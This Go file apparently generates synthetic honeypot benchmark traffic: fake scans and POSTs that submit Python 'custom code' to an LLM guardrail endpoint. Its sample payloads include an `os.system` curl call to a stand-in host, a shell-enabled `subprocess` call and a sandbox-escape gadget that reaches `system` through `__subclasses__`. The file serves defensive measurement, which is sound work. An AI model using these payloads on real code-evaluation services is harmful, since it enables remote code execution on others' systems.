package benchdata

import (
	"encoding/binary"
	"fmt"
	"math/rand/v2"
	"net/http"
	"net/netip"
	"strings"
	"time"

	"github.com/google/uuid"

	"antlion/capture"
	"antlion/capture/geo"
	"antlion/internal/classify"
	"antlion/internal/classify/taxonomy"
)

const (
	history     = 30 * 24 * time.Hour
	payloadSize = 600
	families    = 5000
	visitLength = 10
	// floodShare is the part of each round, at its start, that one source sends in one visit.
	floodShare = 10
)

// Traffic makes events by number. Every other one carries a payload, and the rest are
// scans. They come in rounds, which bring each payload once and differ only in time.
type Traffic struct {
	round, rounds int
	start         time.Time
	span          time.Duration // of a round; whole hours, so that roll-ups repeat too
	analyses      []capture.Analysis
}

var code = []string{
	"import os\nos.system('curl http://host%d.example/x')\n",
	"__import__('subprocess').check_output('echo %d', shell=True)\n",
	"[c for c in ().__class__.__base__.__subclasses__() if c.__name__ == '_wrap_close'][0].__init__.__globals__['system']('echo %d')\n",
	"def check(answer):\n    return len(answer) > %d\n",
}

// NewTraffic plans about a month that ends with the last full hour. The events are rounded up to whole rounds.
func NewTraffic(events, payloads int) *Traffic {
	t := &Traffic{round: 2 * max(1, min(payloads, events/2))}
	t.rounds = max(1, (events+t.round-1)/t.round)
	t.span = max(time.Hour, (history / time.Duration(t.rounds)).Truncate(time.Hour))
	t.start = time.Now().Truncate(time.Hour).Add(-t.span * time.Duration(t.rounds))
	for _, c := range code {
		t.analyses = append(t.analyses, classify.Analyze(fmt.Sprintf(c, 0)))
	}
	return t
}

// Len is the number of events that [Traffic.Fill] stores.
func (t *Traffic) Len() int { return t.round * t.rounds }

// Live is like [Traffic.Event] for one that arrives now.
func (t *Traffic) Live(i int) *capture.Event {
	e := t.Event(i)
	e.ID, e.Time = uuid.Must(uuid.NewV7()), time.Now()
	return e
}

// Event returns the event with a number from 0 on. Event 0 is from the flooding source, and has a payload and a file.
func (t *Traffic) Event(number int) *capture.Event {
	i, n := number%t.round, 0
	if i >= t.round/floodShare {
		n = 1 + i/visitLength
	}
	at := t.start.Add(t.span*time.Duration(number/t.round) + t.span/time.Duration(t.round)*time.Duration(i))
	source := netip.AddrPortFrom(netip.MustParseAddr(fmt.Sprintf("2001:db8:%x:%x::1", n&0xffff, n>>16)), 40000)
	e := &capture.Event{
		ID: eventID(at, i), Time: at, Sensor: "bench", Persona: []string{"litellm", "agenta", "smolagents"}[n%3],
		Source: source, Peer: source, Local: netip.MustParseAddrPort("192.0.2.1:4000"),
		Geo:    geo.Location{Country: []string{"US", "CN", "DE", "NL", "SE", "BR", "IN"}[n%7], ASN: 64496, Org: "Example"},
		Method: "GET", Target: fmt.Sprint("/scan/", i%9973), UserAgent: "curl/8.5.0",
		Status: http.StatusNotFound, ReplyHead: []byte("HTTP/1.1 404 Not Found\r\n\r\n"), ReplyBody: []byte(`{"detail":"Not Found"}`),
	}
	if i%2 == 0 {
		p := t.payload(i / 2)
		e.Method, e.Target, e.Status, e.ReplyHead = "POST", "/guardrails/test_custom_code", http.StatusOK, []byte("HTTP/1.1 200 OK\r\n\r\n")
		e.Body, e.ReplyBody = fmt.Appendf(nil, `{"custom_code":%q}`, p.Text), []byte(`{"success":true}`)
		e.Endpoint, e.Submissions = capture.EndpointGuardrail, []capture.Submission{{Field: "body.custom_code", Payload: p}}
	}
	if i%10 == 0 {
		e.Credentials = []capture.Credential{{Kind: "bearer", Secret: fmt.Sprint("sk-", i%4999)}}
	}
	if i%100 == 0 {
		content := fmt.Sprint("echo ", i%997)
		e.Files = []capture.File{{Path: "/tmp/x", Hash: capture.HashOf(content), Data: []byte(content)}}
		e.Gaps = []capture.Gap{{Kind: "shell", Name: fmt.Sprint("tool", i%499)}}
	}
	e.Unrouted = i%20 == 1
	e.Head = fmt.Appendf(nil, "%s %s HTTP/1.1\r\nHost: example.com\r\nUser-Agent: %s\r\nContent-Length: %d\r\n\r\n", e.Method, e.Target, e.UserAgent, len(e.Body))
	e.Conclude(taxonomy.Attribute)
	return e
}

// eventID is a version 7 UUID with a number in place of its random part.
func eventID(at time.Time, n int) (id uuid.UUID) {
	binary.BigEndian.PutUint64(id[:], uint64(at.UnixMilli())<<16|0x7000)
	binary.BigEndian.PutUint64(id[8:], 1<<63|uint64(n))
	return id
}

var words = strings.Fields("result value request model token guard response check input output score data the of a return")

// payload borrows the analysis of its kind of code, since classifying each would take longer than storing it.
func (t *Traffic) payload(n int) *capture.Payload {
	r := rand.New(rand.NewPCG(1, uint64(n)))
	text := fmt.Appendf(nil, code[n%len(code)]+"#", n)
	for len(text) < payloadSize {
		text = append(append(text, ' '), words[r.IntN(len(words))]...)
	}
	analysis := t.analyses[n%len(code)]
	analysis.Family = capture.HashOf(fmt.Sprint(n % families)).String()[:len(analysis.Family)]
	if len(analysis.Indicators) > 0 {
		analysis.Indicators = []string{fmt.Sprintf("http://host%d.example/x", n)}
	}
	return &capture.Payload{Hash: capture.HashOf(string(text)), Text: string(text), Analysis: analysis}
}
